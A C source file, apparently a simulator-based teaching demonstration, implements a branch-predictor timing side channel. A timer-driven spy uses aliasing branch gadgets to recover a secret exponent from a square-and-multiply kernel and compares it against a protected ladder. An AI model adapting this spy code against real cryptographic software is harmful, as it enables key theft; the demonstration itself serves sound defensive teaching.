/* Reads a secret exponent out of the branch predictor. The spy runs at each tick of a timer, and sees nothing but the
 * time of its own branches. */
#include "../common/demonstration.h"

#include <pzsim/trap.h>

#ifndef __riscv
#error "the spy's branches are written for RV32; build with this folder's machine.toml as it is"
#endif

/* ---- The victims raise 3 to a secret power modulo the prime 2^128 - 159 ---- */

enum { WORDS = PZ_WORDS(128) };
static const PZ_NUMBER(modulus, WORDS) = {0xffffff61, 0xffffffff, 0xffffffff, 0xffffffff};
static const PZ_NUMBER(three, WORDS) = {3};

static void base_kernel(void* word) {
    PZ_NUMBER(exponent, WORDS);
    PZ_NUMBER(result, WORDS);
    make_up_key(exponent, word);
    PZ_FIELD(field, &pz_core_arithmetic, modulus, WORDS);
    pz_modexp_fast(field, result, three, exponent, 1); /* windows of one bit: square and multiply */
}

static void ladder(void* word) {
    PZ_NUMBER(exponent, WORDS);
    PZ_NUMBER(result, WORDS);
    make_up_key(exponent, word);
    PZ_FIELD(field, &pz_zone_arithmetic, modulus, WORDS);
    pz_modexp_secure(field, result, three, exponent);
}

static void zone_kernel(void* word) {
    pz_zone_call(ladder, word);
}

/* ---- The spy ---- */

/* As in machine.toml. A branch uses counter number (address / 4) % COUNTERS. */
#define COUNTERS 4096
#define TEXT_OF(number) #number
#define TEXT(number) TEXT_OF(number)
/* A tick must be shorter than the work for one bit. The spy watches that many words of the victim's code. */
enum { TICK_CYCLES = 300, WATCHED = 128 };

/* A function of three words for each counter, whose first instruction branches if its argument is not 0. */
typedef void gadget(int is_taken);
extern const uint32_t gadgets[COUNTERS][3];
__asm__(".pushsection .text.gadgets, \"ax\"\n .option push\n .option norvc\n .balign 4\n"
        "gadgets: .rept " TEXT(COUNTERS) "\n bnez a0, . + 8\n ret\n ret\n .endr\n .option pop\n .popsection");

static gadget* gadget_that_shares_with(uintptr_t address) {
    const uintptr_t third = (2 * COUNTERS + 1) / 3; /* modulo COUNTERS */
    return (gadget*)gadgets[(address / 4 - (uintptr_t)gadgets / 4) * third % COUNTERS];
}

/* Counts the counter down to 0, which takes the longer the higher it was, and leaves it at 2 of 3. */
__attribute__((noinline)) static uint32_t probe(gadget* branch) {
    const uint32_t start = stopwatch();
    branch(0);
    branch(0);
    branch(0);
    const uint32_t cycles = stopwatch() - start;
    branch(1);
    branch(1);
    return cycles;
}

/* For each watched word, the last 128 ways that a branch there went, read as a number in both senses. */
static struct watch {
    gadget* branch;
    uint32_t resting_cycles;
    pz_word ways[2][WORDS];
} watches[WATCHED];

static void shift_in(pz_word* number, pz_word bit) {
    for (int i = WORDS - 1; i > 0; i--) number[i] = number[i] << 1 | number[i - 1] >> 31;
    number[0] = number[0] << 1 | bit;
}

static pz_frame* spy(pz_frame* frame, pz_trap_cause cause) {
    if (cause != PZ_TIMER) pz_trap_abort(frame);
    for (struct watch* watch = watches; watch < watches + WATCHED; watch++) {
        const uint32_t cycles = probe(watch->branch);
        if (cycles == watch->resting_cycles) continue;
        shift_in(watch->ways[0], cycles > watch->resting_cycles);
        shift_in(watch->ways[1], cycles < watch->resting_cycles);
    }
    pz_timer_start(TICK_CYCLES);
    return frame;
}

static void spy_on(void (*victim)(void*), uintptr_t code, const char* word) {
    for (int n = 0; n < WATCHED; n++) {
        watches[n] = (struct watch){.branch = gadget_that_shares_with(code + 4 * n)};
        probe(watches[n].branch);
        watches[n].resting_cycles = probe(watches[n].branch);
    }
    pz_timer_start(TICK_CYCLES);
    victim((void*)word);
    pz_timer_stop();
}

/* The spy first practises with an exponent of its own, to learn which branch spells it out. */
static const pz_word* attack(void (*victim)(void*), uintptr_t code, const char* word) {
    static const char own_word[] = "practice";
    pz_word own_exponent[WORDS];
    make_up_key(own_exponent, own_word);
    pz_public(own_exponent, sizeof own_exponent);
    spy_on(victim, code, own_word);

    const pz_word* telltale = NULL;
    for (int n = 0; n < 2 * WATCHED; n++) {
        const pz_word* ways = watches[n / 2].ways[n % 2];
        if (memcmp(ways, own_exponent, sizeof own_exponent) == 0) telltale = ways;
    }
    if (telltale != NULL) spy_on(victim, code, word);
    return telltale;
}

int main(int count, char** arguments) {
    const char* word = count > 1 ? arguments[1] : "example";
    pz_trap_install(spy);
    show_bytes("zone kernel", attack(zone_kernel, (uintptr_t)pz_modexp_secure, word));
    show_bytes("base kernel", attack(base_kernel, (uintptr_t)pz_modexp_fast, word));
    show_true_key(word);
    return 0;
}
